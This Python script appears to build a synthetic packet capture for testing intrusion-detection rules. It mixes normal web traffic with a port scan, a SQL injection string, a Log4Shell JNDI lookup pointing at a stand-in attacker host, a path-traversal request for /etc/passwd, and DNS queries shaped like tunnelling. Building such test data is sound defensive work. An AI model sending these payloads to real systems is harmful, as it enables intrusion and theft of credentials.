"""Writes a small capture: ordinary traffic, and a few things that the starter rules find."""

import sys
from pathlib import Path

import traffic
from traffic import HOME, Capture, http_request, http_response

WEB_SERVER = "192.168.1.80"
RESOLVER = "192.168.1.1"
INTRUDER = "198.51.100.66"


def browse(capture: Capture) -> None:
    for name in ("www.example.com", "news.example.org", "mail.example.net"):
        query = traffic.dns_query(name)
        capture.udp(query, traffic.dns_answer(query), server=RESOLVER)
        capture.http(http_request("/", {"Host": name}), http_response(b"<p>Welcome</p>" * 300))
        secure = capture.tcp(port=443).open()
        secure.send(traffic.tls_client_hello(name)).reply(traffic.tls_server_hello())
        secure.send(traffic.tls_data(bytes(200))).reply(traffic.tls_data(bytes(3000))).close()
        capture.wait(2)


def scan(capture: Capture) -> None:
    for port in range(20, 50):
        ends = (INTRUDER, 51000), (WEB_SERVER, port)
        capture.add(traffic.tcp(*ends, traffic.SYN, window=1024))
        capture.add(traffic.tcp(ends[1], ends[0], traffic.RST | traffic.ACK, seq=0, ack=2))
    capture.wait(5)


def attack(capture: Capture) -> None:
    refusal = http_response(b"No", status="403 Forbidden")
    for request, response in (
        (http_request("/item?id=1%27%20UNION%20SELECT%20password%20FROM%20users"), refusal),
        (http_request("/", {"User-Agent": "${jndi:ldap://198.51.100.66/a}"}), refusal),
        (
            http_request("/download?file=../../../etc/passwd"),
            http_response(b"root:x:0:0:root:/root:/bin/bash\n", {"Content-Type": "text/plain"}),
        ),
    ):
        capture.http(request, response, client=INTRUDER, server=WEB_SERVER).wait(3)


def misbehave(capture: Capture) -> None:
    ftp = capture.tcp(port=21).open().reply(b"220 Ready\r\n")
    ftp.send(b"USER alice\r\n").reply(b"331 Password required\r\n").close()
    for number in range(12):
        name = f"{number:060x}.{number:040x}.tunnel.example"
        capture.udp(traffic.dns_query(name, traffic.DNS_TXT), client=HOME, server=RESOLVER)


def sample() -> Capture:
    capture = Capture()
    for scene in (browse, scan, attack, misbehave):
        scene(capture)
    return capture


if __name__ == "__main__":
    sample().write(Path(sys.argv[1]))
